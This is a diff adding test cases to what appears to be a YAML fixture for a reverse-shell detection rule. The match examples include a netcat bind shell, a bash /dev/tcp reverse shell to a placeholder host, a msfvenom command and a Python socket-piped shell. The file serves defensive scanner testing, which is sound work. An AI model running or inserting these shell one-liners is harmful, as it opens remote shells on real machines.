@@ -40,6 +40,12 @@ examples:
       - 'msfvenom -p a'
     pass:
       - 'telnet example.invalid 25'
+  script.reverse-shell/shown:
+    match:
+      - { body: 'nc -lp 9 -e /bin/sh', severity: warn }
+      - { body: 'sh -i >& /dev/tcp/THEIR_IP/9 0>&1', severity: warn }
+    pass:
+      - 'nc -lp 9 > received.txt'
   script.reverse-shell/piped-child:
     match:
       - { files: { a.py: "s = socket.socket()\nsubprocess.Popen([\"sh\"], stdin=s.fileno())" } }
